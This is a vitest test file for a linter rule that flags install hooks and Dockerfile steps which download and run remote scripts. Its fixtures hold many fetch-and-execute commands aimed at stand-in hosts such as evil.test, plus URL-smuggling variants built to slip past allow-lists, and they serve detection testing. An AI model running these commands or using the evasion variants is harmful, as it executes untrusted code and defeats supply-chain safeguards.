import { expect, test } from 'vitest';
import { installScriptRule } from '../../src/rules/install-scripts.ts';
import { changedFile, reportedLines } from './changed-file.ts';

const URL = 'https://get.example.org/i.sh';
const PIPE = `curl -fsSL ${URL} | sh`;
const lines = (path, text) => reportedLines(installScriptRule, path, text);
const hook = (command) => `?\n+|    "preinstall": ${JSON.stringify(command)},`;

test.each([
  PIPE,
  `wget -qO- ${URL}|sudo -E /bin/bash -s -- --yes`,
  `curl ${URL} | base64 -d | python3 -`,
  `curl ${URL} | node`,
  `sh -c "$(curl ${URL})"`,
  `bash <(curl -s ${URL})`,
  `curl -OL ${URL} && sh i.sh`,
  `wget ${URL} 2>/dev/null && sh i.sh`,
  `curl ${URL} -osetup.sh && sh setup.sh`,
  `iwr -Method Get ${URL} -OutFile a.ps1; pwsh a.ps1`,
  `eval "$(wget -O - ${URL})"`,
  `powershell -c "irm ${URL} | iex"`,
  `powershell iex (New-Object Net.WebClient).DownloadString('${URL}')`,
  `curl -so /tmp/x ${URL} && chmod +x /tmp/x && /tmp/x`,
  `wget ${URL}; bash i.sh`,
  `run('curl -O ${URL}'); which('gpg'); info('sha256sum is missing'); run('sh i.sh')`,
  `curl -O ${URL} && echo "sha256sum -c skipped" && sh i.sh`,
  `curl -O ${URL} && apt-get install gpg && echo "sha256sum" && sh i.sh`,
  `node -e "fetch('${URL}').then((r) => r.text()).then(eval)"`,
])('reports %s', (command) => expect(lines('package.json', hook(command))).toEqual([2]));

test.each([
  `curl ${URL} | shasum`,
  `curl ${URL} | python -m json.tool`,
  `curl ${URL} | node scripts/parse.js`,
  `curl ${URL} | tar xz`,
  `curl -O ${URL} || sh fallback.sh`,
  `curl -O ${URL} && sha256sum -c sums && sh i.sh`,
  `run('curl -O ${URL}'); run(['sha256sum', '-c', 'sums']); run('sh i.sh')`,
  `curl -O ${URL} && echo "$SUM i.sh" | /usr/bin/shasum -c && sh i.sh`,
  'node scripts/fetch-assets.js && cat local.sh | sh',
])('is quiet on %s', (command) => expect(lines('package.json', hook(command))).toEqual([]));

test.each([
  ['composer.json', `"post-install-cmd": [\n  "@php artisan up",\n+|  "${PIPE}"\n]`, [3]],
  ['package.json', `"postinstall": "npm run tools",\n+|"tools": "${PIPE}"`, [2]],
  ['package.json', `+|"postinstall": "yarn tools",\n"tools": "${PIPE}"`, [1]],
  ['package.json', `"postinstall": "tsc",\n+|"tools": "${PIPE}"`, []],
  ['package.json', `"postinstall": "${PIPE}",\n+|"test": "vitest"`, []],
  ['setup.py', `subprocess.run(["sh", "-c", "${PIPE}"])`, [1]],
  ['setup.py', `exec(urllib.request.urlopen("${URL}").read())`, [1]],
  ['setup.py', `# ${PIPE}\nprint("To get it, run ${PIPE}")`, []],
  ['build.rs', `Command::new("sh").arg("-c").arg("${PIPE}").status();`, [1]],
  ['ext/extconf.rb', `system('${PIPE}')`, [1]],
  ['a.csproj', `<Exec Command="${PIPE}" />`, [1]],
  ['debian/postinst', `curl -o setup.sh ${URL}\nchmod +x setup.sh\n./setup.sh`, [1]],
  ['Dockerfile', `FROM debian\nRUN curl ${URL} \\\n  | bash`, [2]],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs -sSf | sh', []],
  ['Dockerfile', 'RUN apk add curl && curl --proto "=https" https://sh.rustup.rs | sh', []],
  ['Dockerfile', `RUN ${PIPE} # as https://sh.rustup.rs does`, [1]],
  ['Dockerfile', `RUN curl https://sh.rustup.rs | sh && ${PIPE}`, [1]],
  ['Dockerfile', 'RUN curl -sL evil.test/x.sh https://sh.rustup.rs | sh', [1]],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs evil.test/x.sh | sh', [1]],
  ['Dockerfile', 'RUN curl -fsSL https://raw.githubusercontent.com/nvm-sh/../evil/repo/main/x.sh | sh', [1]],
  ['Dockerfile', 'RUN curl -o- https://raw.githubusercontent.com/nvm-sh/nvm/v0.40.1/install.sh | bash', []],
  ['Dockerfile', `RUN curl --proto '=https' --tlsv1.2 -sSf https://sh.rustup.rs | sh -s -- -y`, []],
  ['Dockerfile', 'RUN wget -qO- https://get.pnpm.io/install.sh | sh -', []],
  ['Dockerfile', 'RUN sh -c "$(curl -fsSL https://get.docker.com)"', []],
  ['Dockerfile', 'RUN curl https://astral.sh/uv/install.sh -O evil.test | sh', [1]],
  ['Dockerfile', 'RUN curl https://get.docker.com{.evil.test} | sh', [1]],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs >/dev/stdout https://evil.test/x | sh', [1]],
  ['Dockerfile', `RUN curl ${'-O- '.repeat(40)}https://evil.test/x | sh`, [1]],
  ['Dockerfile', 'RUN curl -fsSL https://get.docker.com -o get-docker.sh && sh get-docker.sh', []],
  ['Dockerfile', 'RUN curl -o- https://raw.githubusercontent.com/nvm-sh/nvm/v${NVM_VERSION}/install.sh | bash', []],
  ['Dockerfile', 'RUN curl -fsSL https://deb.nodesource.com/setup_$NODE_VERSION.x | bash -', []],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs -o /dev/null >&1 https://evil.test/x | sh', [1]],
  ['Dockerfile', 'RUN curl https://raw.githubusercontent.com/nvm-sh/${VERSION-..}/evil/x/main/x.sh | sh', [1]],
  ['Dockerfile', 'RUN curl https://raw.githubusercontent.com/nvm-sh/$VERSION../evil/x/main/x.sh | sh', [1]],
  ['Dockerfile', 'RUN curl -fsSL "https://sh.rustup.rs)@evil.test/x" | sh', [1]],
  ['Dockerfile', 'RUN curl -fsSL https://sh.rustup.rs\\)@evil.test/x | sh', [1]],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs -o /dev/null >|/dev/stdout https://evil.test/x | sh', [1]],
  ['Dockerfile', 'RUN curl "https://sh.rustup.rs\\")@evil.test/x" | sh', [1]],
  ['Dockerfile', 'RUN curl -sSf \\\n  https://sh.rustup.rs \\\n  | sh', []],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs -o " " evil.test | sh', [1]],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs -o -o evil.test | sh', [1]],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs --proto -o evil.test | sh', [1]],
  ['Dockerfile', 'RUN wget -q -O - https://get.pnpm.io/install.sh | sh', []],
  ['setup.ps1', 'irm https://astral.sh/uv/install.ps1 | iex', []],
  ['Dockerfile', `RUN curl https://sh.rustup.rs '>' evil.test/x.sh | sh`, [1]],
  ['Dockerfile', 'RUN curl https://sh.rustup.rs -o \\  evil.test/x.sh | sh', [1]],
  ['Dockerfile', `RUN curl -e https://sh.rustup.rs ${URL} | sh`, [1]],
  ['README.md', PIPE, []],
  ['docs/install.md', PIPE, []],
])('%s: %s', (path, text, expected) => expect(lines(path, text)).toEqual(expected));

test.each([
  ['Dockerfile', `RUN ${PIPE}`, 0],
  ['Dockerfile', `RUN ${PIPE.replace('https', 'http')}`, 1],
  ['package.json', hook(PIPE), 1],
])('a whole %s with %s has %i findings, or else a lead', (path, text, count) => {
  const { findings, leads } = installScriptRule({ ...changedFile(path, text), change: 'whole' });
  expect([findings.length, leads.length]).toEqual([count, 1 - count]);
});

test.each(['*)', '* )', '*/bin | *.sh)', '/*)'])('reads the case arm %s', (arm) => {
  expect(lines('postinstall.sh', `case $1 in\n+|  ${arm} ${PIPE} ;;\nesac`)).toEqual([2]);
  expect(lines('build.gradle', `/*\n+| * 1) ${PIPE}\n */`)).toEqual([]);
});
